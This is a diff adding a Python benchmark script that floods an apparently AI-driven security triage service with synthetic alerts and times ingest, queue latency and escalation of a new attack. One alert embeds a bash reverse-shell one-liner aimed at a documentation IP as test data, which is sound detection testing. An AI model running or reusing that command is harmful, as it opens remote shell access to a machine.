@@ -1,0 +1,169 @@
+"""Post alerts to a running installation, and time the ingest, the pages and a new attack's first verdict.
+
+It starts its own server, and workers if `--redis-url` is given, on loopback with no model.
+"""
+
+import json
+import socket
+import subprocess
+import tempfile
+import time
+from argparse import ArgumentParser
+from collections.abc import Callable, Iterator
+from concurrent.futures import ThreadPoolExecutor
+from contextlib import ExitStack, contextmanager
+from itertools import islice
+from pathlib import Path
+from statistics import median
+from typing import Any
+
+import httpx
+
+from aisoc.commands import WrongCall
+from triage.evaluation.benches import speed
+
+BATCH = 2000
+SENDERS = 2
+LONGEST_WAIT = 900
+
+
+def add_arguments(parser: ArgumentParser) -> None:
+    speed.add_arguments(parser)
+    parser.add_argument("--redis-url", metavar="URL", help="a scratch Redis; the work then runs in Celery")
+    parser.add_argument("--workers", type=int, default=1, help="Celery workers (1)")
+    parser.add_argument(
+        "--sources", type=int, default=5000, help="addresses in the flood, an episode each (5,000)"
+    )
+
+
+def run(options: dict[str, Any]) -> dict[str, Any]:
+    if options["redis_url"] and not options["database_url"]:
+        raise WrongCall("--redis-url needs --database-url")
+    with tempfile.TemporaryDirectory(prefix="aisoc-live-") as scratch:
+        lines = Path(scratch) / "alerts.jsonl"
+        alerts = speed.write_copies(options["file"], lines, options["copies"])
+        with _installation(Path(scratch) / "home", options) as (first, second):
+            figures = _sustained(first, lines, alerts)
+            began = time.perf_counter()
+            for client in (first, second):
+                _post(client, _flood(options["sources"]))
+            figures["first_verdict_behind_a_flood_seconds"] = {
+                "flooded_tenant": _first_verdict(first),
+                "episodes_still_due": _due(first) + _due(second),
+                "other_flooded_tenant": _first_verdict(second),
+            }
+            _until(lambda: not _due(first) and not _due(second))
+            figures["flood_episodes_a_second"] = round(2 * options["sources"] / (time.perf_counter() - began))
+            return figures
+
+
+def _sustained(client: httpx.Client, lines: Path, alerts: int) -> dict[str, Any]:
+    with lines.open("rb") as stream:
+        bodies = list(iter(lambda: b"".join(islice(stream, BATCH)), b""))
+    waits = []
+    began = time.perf_counter()
+    with ThreadPoolExecutor(SENDERS) as pool:
+        posts = [pool.submit(_post, client, body) for body in bodies]
+        while not posts[-1].done():
+            asked = time.perf_counter()
+            client.get("/api/v1/cases").raise_for_status()
+            waits.append(time.perf_counter() - asked)
+            time.sleep(0.5)
+        accepted = sum(post.result() for post in posts)
+    posted = time.perf_counter() - began
+    _until(lambda: not _due(client))
+    return {
+        "alerts": alerts,
+        "accepted_a_second": round(accepted / posted),
+        "seconds_until_all_judged": round(time.perf_counter() - began, 1),
+        "queue_meanwhile_ms": {"median": round(1000 * median(waits)), "worst": round(1000 * max(waits))},
+    }
+
+
+def _alert(seconds: float, host: str, source: str, log: str) -> bytes:
+    alert = {
+        "timestamp": time.strftime("%Y-%m-%dT%H:%M:%SZ", time.gmtime(seconds)),
+        "rule": {"id": "100001", "level": 5, "description": "Request refused"},
+        "agent": {"name": host},
+        "data": {"srcip": source},
+        "full_log": log,
+    }
+    return json.dumps(alert).encode() + b"\n"
+
+
+def _flood(sources: int) -> bytes:
+    """Private addresses, so that no digest absorbs them."""
+    began = time.time() - 600
+    addresses = (f"10.{n >> 16 & 255}.{n >> 8 & 255}.{n & 255}" for n in range(sources))
+    return b"".join(
+        _alert(began + 600 * n / sources, "flooded", a, "refused") for n, a in enumerate(addresses)
+    )
+
+
+def _first_verdict(client: httpx.Client) -> float:
+    began = time.perf_counter()
+    _post(client, _alert(time.time(), "attacked", "192.168.0.9", "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"))
+    _until(
+        lambda: (
+            client.get("/api/v1/episodes", params={"q": "192.168.0.9", "disposition": "escalate"}).json()[
+                "count"
+            ]
+            == 1
+        )
+    )
+    return round(time.perf_counter() - began, 1)
+
+
+def _post(client: httpx.Client, body: bytes) -> int:
+    return client.post("/api/v1/alerts", content=body).raise_for_status().json()["accepted"]
+
+
+def _due(client: httpx.Client) -> int:
+    lines = client.get("/metrics").raise_for_status().text.splitlines()
+    return int(float(next(line for line in lines if line.startswith("aisoc_episodes_due{")).split()[-1]))
+
+
+def _until(condition: Callable[[], object]) -> None:
+    deadline = time.monotonic() + LONGEST_WAIT
+    while not condition():
+        if time.monotonic() > deadline:
+            raise TimeoutError(f"the installation did not catch up in {LONGEST_WAIT} seconds")
+        time.sleep(0.5)
+
+
+@contextmanager
+def _installation(home: Path, options: dict[str, Any]) -> Iterator[list[httpx.Client]]:
+    """Yields a client for each of two tenants."""
+    environment = speed.environment(home, options["database_url"]) | {"REDIS_URL": options["redis_url"] or ""}
+    with socket.create_server(("127.0.0.1", 0)) as free:
+        port = free.getsockname()[1]
+    with ExitStack() as stack:
+        clients = []
+        for _ in range(2):
+            create = [
+                *speed.COMMAND,
+                "token",
+                "create",
+                "--role",
+                "admin",
+                "--tenant",
+                f"live-{time.time_ns()}",
+            ]
+            token = subprocess.check_output(create, env=environment, text=True).split()[-1]
+            headers = {"Authorization": f"Bearer {token}"}
+            client = httpx.Client(
+                base_url=f"http://127.0.0.1:{port}", headers=headers, timeout=300, trust_env=False
+            )
+            clients.append(stack.enter_context(client))
+        workers = [["worker"]] * (options["workers"] if options["redis_url"] else 0)
+        for command in (["serve", "--port", str(port)], *workers):
+            process = subprocess.Popen([*speed.COMMAND, *command], env=environment, stdout=subprocess.DEVNULL)
+            stack.enter_context(process)
+            stack.callback(process.terminate)
+        _until(lambda: _listens(port))
+        yield clients
+
+
+def _listens(port: int) -> bool:
+    with socket.socket() as client:
+        return client.connect_ex(("127.0.0.1", port)) == 0
